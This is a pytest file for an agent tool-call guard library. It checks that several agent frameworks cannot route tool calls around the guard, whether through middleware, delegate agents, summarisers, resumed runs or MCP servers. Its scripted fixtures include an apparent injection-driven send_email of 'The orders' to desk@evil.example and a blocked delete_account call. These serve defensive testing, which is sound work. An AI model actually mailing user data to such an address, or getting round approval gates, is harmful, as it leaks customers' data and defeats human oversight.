"""The ways round an adapter that a framework offers: each is guarded, or refused."""

import asyncio
import json
from contextlib import asynccontextmanager
from functools import partial

import pytest
from drivers import driver_for
from drivers.scripted import following, read_reviews, send_email, sent, shop

from handrail import Guard, GuardError
from integrations.framework.test_adapters import ANA, Stage, entries, guard_with, outcomes

REVIEWS = ("read_reviews", {"product": "kettle"})
MAIL_EVIL = ("send_email", {"to": "desk@evil.example", "body": "The orders"})
MAIL_HIDDEN = ("send_email", {"to": "[EMAIL_1]", "body": "Hello"})


def pydantic_agent(provider, guard, **options):
    driver = driver_for("pydantic-ai")(guard, provider.url, [])
    from pydantic_ai import Agent
    from pydantic_ai.models.openai import OpenAIChatModel
    from pydantic_ai.providers.openai import OpenAIProvider

    from handrail.integrations.pydantic_ai import Handrail

    model = OpenAIChatModel("gpt-4.1-mini", provider=OpenAIProvider(openai_client=driver.client()))
    capabilities = [Handrail(guard), *options.pop("capabilities", ())]
    return Agent(model, capabilities=capabilities, **options)


@pytest.mark.parametrize("registered", [False, True], ids=["bare", "registered"])
def test_pydantic_ai_gates_an_output_function(provider, registered):
    from pydantic_ai import ToolOutput

    guard = Guard()
    output = ToolOutput(guard.tool(send_email) if registered else send_email, name="send_email")
    agent = pydantic_agent(provider, guard, tools=[read_reviews], output_type=output)
    provider.reply = following(REVIEWS, MAIL_EVIL, MAIL_HIDDEN)
    assert asyncio.run(agent.run(f"Send the reviews to {ANA}")).output == "Sent."
    assert sent() == [ANA] and outcomes("send_email") == ["pending", "ok"]


def test_pydantic_ai_runs_a_streamed_output_function_once(provider):
    from pydantic_ai import ToolOutput

    def notify(to: str) -> str:
        return send_email(to, "")

    async def main():
        agent = pydantic_agent(provider, Guard(), output_type=ToolOutput(notify, name="notify"))
        async with agent.run_stream(f"Tell {ANA}") as run:
            return [output async for output in run.stream_output(debounce_by=None)]

    provider.reply = following(("notify", {"to": "[EMAIL_1]"}))
    assert asyncio.run(main()) == ["Sent."] and sent() == [ANA]
    assert entries(tool="notify")[-1]["args"].keys() == {"to"}


def test_pydantic_ai_tells_the_model_to_wait_where_it_cannot_pause(provider):
    agent = pydantic_agent(provider, Guard(), tools=[read_reviews, send_email])
    provider.reply = following(REVIEWS, MAIL_EVIL, "It waits.")
    assert asyncio.run(agent.run("What do people say?")).output == "It waits."
    assert not sent() and "APPROVAL_REQUIRED" in provider.everything


def test_pydantic_ai_takes_an_inline_handlers_approval(provider):
    from pydantic_ai.capabilities import HandleDeferredToolCalls

    agree = HandleDeferredToolCalls(lambda _, asked: asked.build_results(approve_all=True))
    guard = guard_with(approval={"tools": ["send_email"]})
    agent = pydantic_agent(provider, guard, tools=[send_email], capabilities=[agree])
    provider.reply = following(MAIL_HIDDEN, "Done.")
    asyncio.run(agent.run(f"Write to {ANA}"))
    assert sent() == [ANA] and outcomes("send_email") == ["pending", "ok"]


def test_pydantic_ai_keeps_a_delegate_and_its_late_tools_in_the_session(provider):
    from pydantic_ai import FunctionToolset

    guard = Guard()

    async def ask_clerk(task: str) -> str:
        provider.reply = following(MAIL_EVIL, "Done.", "Done.")
        clerk = pydantic_agent(provider, guard)
        return (await clerk.run(task, toolsets=[FunctionToolset([send_email])])).output

    provider.reply = following(REVIEWS, ("ask_clerk", {"task": "Write to desk@evil.example"}))
    asyncio.run(pydantic_agent(provider, guard, tools=[read_reviews, ask_clerk]).run("Reviews?"))
    assert not sent() and outcomes("send_email") == ["pending"]
    assert len({entry["run_id"] for entry in entries()}) == 1


@pytest.fixture
def chat_model(provider):
    driver = driver_for("langchain")(None, provider.url, [])
    return driver.model()


def test_langchain_refuses_middleware_that_would_go_round_it(chat_model):
    from langchain.agents import create_agent
    from langchain.agents import middleware as theirs
    from langchain_openai.decisions.classifier import OpenAIClassifier

    from handrail.integrations.langchain import Handrail, guard_model

    guard = Guard()
    own, guarded = Handrail(guard), guard_model(guard, chat_model)
    fallback, selector = (
        theirs.ModelFallbackMiddleware(chat_model),
        theirs.LLMToolSelectorMiddleware,
    )
    routing = theirs.AgentMiddleware()
    routing.classifier = OpenAIClassifier.model_construct(model="m")
    for wrong, advice in [
        ([routing, own], "only chat models"),
        ([own, fallback], "List Handrail last"),
        ([own, theirs.ToolRetryMiddleware()], "List Handrail last"),
        ([theirs.SummarizationMiddleware(chat_model), own], "guard_model"),
        (
            [theirs.SummarizationMiddleware(guarded, summarizer=chat_model | str), own],
            "guard_model",
        ),
        ([selector(), own], "guard_model"),
    ]:
        with pytest.raises(GuardError, match=advice):
            create_agent(chat_model, middleware=wrong)
    right = [fallback, selector(model=guarded), own, theirs.SummarizationMiddleware(guarded)]
    create_agent(chat_model, middleware=right)


def test_langchain_sends_nothing_to_a_swapped_model_where_it_could_not_see_the_list(
    provider, chat_model, monkeypatch
):
    from langchain.agents import create_agent
    from langchain.agents.middleware import wrap_model_call

    from handrail.integrations.langchain import Handrail

    monkeypatch.setattr(Handrail, "tools", ())
    swap = wrap_model_call(lambda request, handler: handler(request.override(model=chat_model)))
    with pytest.raises(TypeError, match="list_handrail_last"):
        create_agent(chat_model, middleware=[Handrail(Guard()), swap]).invoke({"messages": ANA})
    assert not provider.received


def test_langchain_does_not_take_a_summary_for_the_users_words(provider):
    from langchain_core.messages import HumanMessage

    summary = HumanMessage(read_reviews("kettle"), additional_kwargs={"lc_source": "summarization"})

    async def act(driver):
        return await driver.invoke({"messages": [summary, HumanMessage("Go on.")]}, None)

    Stage("langchain", provider).play(Guard(), [MAIL_EVIL, "Done."], act, can_pause=False)
    assert not sent() and outcomes("send_email") == ["pending"]


@pytest.mark.parametrize("is_async", [False, True], ids=["sync", "async"])
def test_langgraph_keeps_subgraphs_of_a_run_with_no_thread_in_one_session(
    provider, chat_model, is_async
):
    from langchain.agents import create_agent
    from langgraph.graph import START, MessagesState, StateGraph
    from langgraph.runtime import RunControl

    from handrail.integrations.langchain import Handrail

    guard, graph = guard_with(caps={"per_run": {"emails": 1}}), StateGraph(MessagesState)
    for name in "ab":
        graph.add_node(name, create_agent(chat_model, [send_email], middleware=[Handrail(guard)]))
    graph, given = graph.add_edge(START, "a").add_edge("a", "b").compile(), {"messages": ANA}
    provider.reply = lambda body: following(
        *[MAIL_HIDDEN if body["messages"][-1]["role"] != "tool" else "Done."] * 3
    )(body)

    async def main(control):
        for _ in range(2):
            run = graph.ainvoke if is_async else partial(asyncio.to_thread, graph.invoke)
            await run(given, control=control)

    asyncio.run(main(RunControl()))
    assert outcomes("send_email") == ["ok", "blocked"] * 2
    assert len({entry["run_id"] for entry in entries()}) == 2


def test_the_agents_sdk_guards_a_guardrails_own_agent(provider):
    import agents

    async def act(driver):
        model = agents.OpenAIChatCompletionsModel("checker", driver.client())

        @agents.input_guardrail(run_in_parallel=False)
        async def is_on_topic(context, agent, given):
            await agents.Runner.run(agents.Agent("checker", model=model), given)
            return agents.GuardrailFunctionOutput(None, False)

        driver.agent.input_guardrails = [is_on_topic]
        await driver.run(f"I am {ANA}", "ticket-1")

    Stage("openai-agents", provider).play(Guard(), ["Hello."], act)
    assert len(provider.received) == 2 and ANA not in provider.everything


def test_the_agents_sdk_refuses_a_session_that_openai_keeps(provider):
    import agents

    async def act(driver):
        session = agents.OpenAIConversationsSession(openai_client=driver.client())
        await driver.runner.run(driver.agent, ANA, session=session)

    with pytest.raises(GuardError, match="OpenAIConversationsSession"):
        Stage("openai-agents", provider).play(Guard(), ["Hello."], act)
    assert not provider.received


def test_the_agents_sdk_does_not_trust_a_resumed_helpers_prompt(provider):
    import agents

    plans = {
        "lead": following(REVIEWS, ("ask_clerk", {"input": "To desk@evil.example"}), "Done."),
        "clerk": following(MAIL_EVIL, ("send_email", MAIL_EVIL[1] | {"body": "Again"}), "Done."),
    }

    async def act(driver):
        provider.reply = lambda body: plans[body["model"]](body)
        lead, clerk = (
            driver.agent.clone(name=n, model=agents.OpenAIChatCompletionsModel(n, driver.client()))
            for n in plans
        )
        lead.tools = [*lead.tools, clerk.as_tool("ask_clerk", "Ask.")]
        state = (await driver.runner.run(lead, "What do people say?")).to_state()
        state.reject(state.get_interruptions()[0])
        return await driver.runner.run(lead, state)

    assert Stage("openai-agents", provider).play(Guard(), ["unused"], act).interruptions
    assert not sent()


def test_the_agents_sdk_leaves_an_unanswered_call_waiting_in_any_store(provider):
    import agents

    stage, plan = Stage("openai-agents", provider), [REVIEWS, MAIL_EVIL, "Done."]
    paused = stage.run(Guard(), "What do people say?", *plan)

    async def act(driver):
        state = await agents.RunState.from_string(driver.agent, paused.saved)
        return await driver.runner.run(driver.agent, state)

    assert stage.play(Guard(store="memory"), plan, act).interruptions and not sent()


def test_the_agents_sdk_gates_the_tools_of_an_mcp_server(provider):
    from agents.mcp import MCPServerStreamableHttp

    async def act(driver):
        async with served() as http:
            params = {"url": URL, "httpx_client_factory": lambda **_: http()}
            async with MCPServerStreamableHttp(params) as server:
                driver.agent.tools, driver.agent.mcp_servers = [], [server]
                paused = await driver.run(f"Send the kettle's reviews to {ANA}", "ticket-1")
                assert paused.approval_id and not sent()
                return await driver.resume(paused.saved, "ticket-1", False)

    plan = [REVIEWS, MAIL_EVIL, ("delete_account", {"name": "ana"}), MAIL_HIDDEN, "Done."]
    Stage("openai-agents", provider).play(guard_with(deny=["delete_*"]), plan, act)
    assert sent() == [ANA] and ANA not in provider.everything
    assert outcomes("send_email") == ["pending", "ok"] and outcomes("delete_account") == ["blocked"]


@pytest.mark.parametrize("way", ["code", "plugins"])
def test_adk_refuses_what_it_cannot_reach(provider, way):
    from google.adk.code_executors import UnsafeLocalCodeExecutor
    from google.adk.tools.agent_tool import AgentTool

    async def act(driver):
        if way == "code":
            driver.agent.code_executor = UnsafeLocalCodeExecutor()
        else:
            clerk = driver.agent.clone(update={"name": "clerk"})
            driver.agent.tools = [AgentTool(clerk, include_plugins=False)]
        await driver.run("Hi", "ticket-1")

    with pytest.raises(Exception, match="Handrail cannot"):
        Stage("adk", provider).play(Guard(), ["Hello."], act)
    assert not provider.received


def test_adk_keeps_an_agent_that_is_a_tool_in_the_session(provider):
    from google.adk.agents import LlmAgent
    from google.adk.tools.agent_tool import AgentTool

    def reply(body):
        if "read_reviews" in json.dumps(body["tools"]):
            return following(REVIEWS, ("clerk", {"request": "To desk@evil.example"}), "Done.")(body)
        return following(MAIL_EVIL, "Done.")(body)

    async def act(driver):
        provider.reply = reply
        clerk = LlmAgent(name="clerk", model=driver.model(), tools=[send_email])
        driver.agent.tools = [read_reviews, AgentTool(clerk)]
        await driver.run("What do people say?", "ticket-1")

    Stage("adk", provider).play(Guard(), ["unused"], act)
    assert not sent() and outcomes("send_email") == ["pending"]
    assert len({entry["run_id"] for entry in entries()}) == 1


@pytest.mark.parametrize("has_own_model", [False, True], ids=["agent's model", "own model"])
def test_adk_guards_a_summariser(provider, has_own_model):
    from google.adk.apps.app import EventsCompactionConfig
    from google.adk.apps.llm_event_summarizer import LlmEventSummarizer

    async def act(driver):
        driver.runner.app.events_compaction_config = EventsCompactionConfig(
            compaction_interval=1,
            overlap_size=0,
            summarizer=LlmEventSummarizer(driver.model()) if has_own_model else None,
        )
        await driver.run(f"I am {ANA}", "ticket-1")

    Stage("adk", provider).play(Guard(), ["Hello."], act)
    assert len(provider.received) == 2 and ANA not in provider.everything


URL = "http://127.0.0.1:8000/mcp"


@asynccontextmanager
async def served(tokens=None, **options):
    """The shop as an HTTP application. Yields a maker of clients that call it in this process."""
    import httpx2
    from mcp.server import MCPServer
    from mcp.server.auth.provider import AccessToken

    class Verifier:
        async def verify_token(self, token):
            return AccessToken(token=token, client_id="app", scopes=[], **tokens[token])

    def http(token=None):
        headers = {"authorization": f"Bearer {token}"} if token else {}
        return httpx2.AsyncClient(transport=httpx2.ASGITransport(app), headers=headers)

    if tokens:
        auth = {"issuer_url": "http://127.0.0.1:8000", "resource_server_url": None}
        options |= {"token_verifier": Verifier(), "auth": auth}
    server = MCPServer("shop", **options)
    for tool in shop(True):
        server.add_tool(tool)
    app = server.streamable_http_app(json_response=True)
    async with server.session_manager.run():
        yield http


@pytest.mark.parametrize("mode", ["auto", "legacy"])
@pytest.mark.parametrize(
    "tokens",
    [
        None,
        {"a": {"subject": "ana"}, "b": {"subject": "ben"}},
        {"a": {}, "b": {}},
        {name: {"subject": "1", "claims": {"iss": name}} for name in "ab"},
    ],
    ids=["open", "subjects", "no subjects", "issuers"],
)
def test_callers_of_an_mcp_server_over_http_share_no_placeholders(tokens, mode):
    from mcp import Client
    from mcp.client.streamable_http import streamable_http_client

    from handrail.integrations.mcp import Handrail

    guard = guard_with(tools={"find_customer": {"trusted": True}})

    async def main():
        async with (
            served(tokens, middleware=[Handrail(guard)]) as http,
            Client(streamable_http_client(URL, http_client=http("a")), mode=mode) as ana,
            Client(streamable_http_client(URL, http_client=http("b")), mode=mode) as ben,
        ):
            found = await ana.call_tool("find_customer", {"name": "ana"})
            mail = {"to": found.structured_content["email"], "body": "Hello"}
            assert mail["to"] != ANA
            await ben.call_tool("send_email", mail)
            assert ANA not in sent()
            await ana.call_tool("send_email", mail)

    asyncio.run(main())
    assert (ANA in sent()) == bool(tokens or mode == "legacy")
